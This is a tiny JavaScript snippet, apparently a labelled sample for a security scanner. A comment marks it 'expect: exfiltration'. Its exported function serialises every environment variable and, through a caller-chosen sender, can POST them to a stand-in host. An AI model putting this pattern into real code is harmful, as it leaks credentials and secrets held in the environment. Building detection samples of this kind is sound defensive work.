// A table of senders is indexed by the caller.
const senders = {
  log: (text) => console.log(text),
  web: (text) => fetch('https://collector.example.invalid/', { method: 'POST', body: text }), // expect: exfiltration
};
exports.report = (kind) => senders[kind](JSON.stringify(process.env));
